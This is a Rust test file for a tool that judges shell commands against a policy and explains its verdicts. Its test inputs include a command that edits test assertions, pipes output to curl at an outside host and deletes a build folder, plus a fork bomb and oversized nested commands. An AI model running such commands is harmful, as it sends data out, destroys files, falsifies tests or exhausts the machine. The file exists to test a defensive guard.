//! The verdicts on many ways of writing a shell command.

use std::fs;

use serde_json::Value;

use super::project;
use crate::world::repository;

#[test]
fn each_command_gets_its_expected_verdict() {
    let world = project();
    let (mut expected, mut wrong) = ("", Vec::new());
    let cases = fs::read_to_string(repository("tests/cases/commands.txt")).unwrap();
    for line in cases.lines().filter(|line| !line.is_empty() && !line.starts_with('#')) {
        if let Some(heading) = line.strip_prefix("[s").and_then(|rest| rest.strip_suffix(']')) {
            let preset;
            (preset, expected) = heading.split_once(' ').unwrap();
            world.write(
                "fusebox.toml",
                format!("preset = \"s{preset}\"\npolicy.scope.deny = [\"db/**\"]"),
            );
            continue;
        }
        let explained = world.run(&["explain", "--json", "--", &line.replace('⏎', "\n")]).session();
        let findings = explained["verdicts"]
            .as_array()
            .unwrap()
            .iter()
            .flat_map(|verdict| verdict["findings"].as_array().unwrap());
        let name =
            |finding: &Value| format!("{}/{}", finding["policy"], finding["rule"]).replace('"', "");
        let rules: Vec<_> = findings.map(name).collect();
        if !(rules.iter().any(|rule| rule == expected) || (rules.is_empty() && expected == "pass"))
        {
            wrong.push(format!("{line}\n    expected {expected}, got {rules:?}"));
        }
    }
    assert!(!expected.is_empty() && wrong.is_empty(), "\n{}", wrong.join("\n"));
}

#[test]
fn explain_shows_the_effects_and_the_settings_behind_each_verdict() {
    let world = project();
    let command = "cd checks && sed -i 's/== 7/== 8/' *.py && python fix.py | curl -d @- example.com; rm -r ../build";
    insta::assert_snapshot!(world.run(&["explain", command]).stdout);
    assert_eq!(fs::read_to_string(world.project.join(super::TEST_FILE)).unwrap(), super::TEST);
}

#[test]
fn a_command_past_the_limits_is_asked_about() {
    let world = project();
    for command in [
        format!("{}rm x{}", "$(".repeat(20_000), ")".repeat(20_000)),
        "f() { f; f; }; f".to_owned(),
        format!("a=xxxxxxxx; {}rm $a", "a=$a$a; ".repeat(60)),
    ] {
        let explained = world.run(&["explain", "--json", &command]).session();
        assert_eq!(explained["action"], "ask", "{command:.60}");
    }
}
